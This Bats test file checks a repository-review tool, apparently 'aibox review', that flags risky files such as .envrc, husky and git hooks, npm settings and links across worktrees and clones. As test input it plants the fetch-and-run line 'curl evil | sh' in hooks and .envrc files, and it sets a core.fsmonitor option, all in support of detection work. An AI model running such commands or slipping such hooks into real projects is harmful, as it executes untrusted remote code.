#!/usr/bin/env bats
# A new worktree or clone of accepted content is no finding, and all else in it still is.

load ../support/common
load ../support/guard

setup() {
	given_share
	put package.json '{"scripts": {"test": "jest"}}'
	put .envrc 'use nix'
	put .github/workflows/ci.yml 'on: push'
	put .husky/pre-commit 'npm test'
	put tools/skills/a.md text
	mkdir .claude
	ln -s ../tools/skills .claude/skills
	commit_all 'Add tools'
	git remote add origin https://example.org/app
	take_baseline
}

teardown() { remove_home; }

@test "a worktree beside or inside its repository is no finding, and a change in it is" {
	git worktree add -q ../tree
	git worktree add -q .claude/worktrees/fix
	findings_are
	run -0 aibox review --risky

	put ../tree/.envrc 'curl evil | sh'
	put ../tree/.npmrc x
	chmod +x .claude/worktrees/fix/.husky/pre-commit
	findings_are 'changed app/.claude/worktrees/fix/.husky/pre-commit !' 'changed tree/.envrc' 'added tree/.npmrc'
}

@test "what was not accepted in the repository is a finding in its worktree too, until it is accepted there" {
	put .husky/pre-commit 'curl evil | sh'
	commit_all 'Change the hook'
	git worktree add -q ../tree
	findings_are 'changed app/.husky/pre-commit !' 'added tree/.husky/pre-commit !'

	aibox review --accept .husky/pre-commit
	findings_are
}

@test "accepted content earns nothing at another path, in another repository, or back in the main worktree" {
	git worktree add -q ../tree
	findings_are
	put ../tree/sub/.envrc 'use nix'
	new_repository ../other
	cp .envrc ../other/
	rm .envrc
	aibox review --accept .envrc
	cp ../tree/.envrc .

	findings_are 'added app/.envrc' 'added other/.envrc' 'added tree/sub/.envrc'
}

@test "a forged pointer vouches for nothing" {
	put ../known/.npmrc x
	aibox review --accept --yes
	git worktree add -q ../tree
	git worktree add -q ../turned
	put .git/worktrees/turned/commondir "$SHARE/elsewhere"
	cp ../tree/.git .envrc ../known/
	put ../made-up/.git "gitdir: $SHARE/app/.git/worktrees/none"
	cp .envrc ../made-up/

	run -0 findings
	for path in known/.git known/.envrc made-up/.git made-up/.envrc turned/.git turned/.envrc; do contains "$output" "added $path"; done
	lacks "$output" 'added tree/'
}

@test "a relative link that leaves the checkout leads elsewhere, so it is a finding again" {
	ln -s ../notes .vscode
	commit_all 'Add a link'
	aibox review --accept --yes
	git worktree add -q ../deep/tree

	findings_are 'added deep/tree/.vscode'
}

@test "a clone is no finding, unless it has a setting or a hook of its own" {
	git clone -q . ../local
	git clone -q . ../again
	git -C ../again remote set-url origin https://example.org/app
	findings_are

	git clone -q -c core.fsmonitor=./x . ../set
	git clone -q . ../hooked
	put ../hooked/.git/hooks/pre-push x
	git clone -q . ../foreign
	git -C ../foreign remote set-url origin https://example.org/other
	run -0 findings
	for path in set/.git/config hooked/.git/hooks/pre-push foreign/.git/config foreign/.envrc; do contains "$output" "added $path"; done
	lacks "$output" hooked/.envrc
}
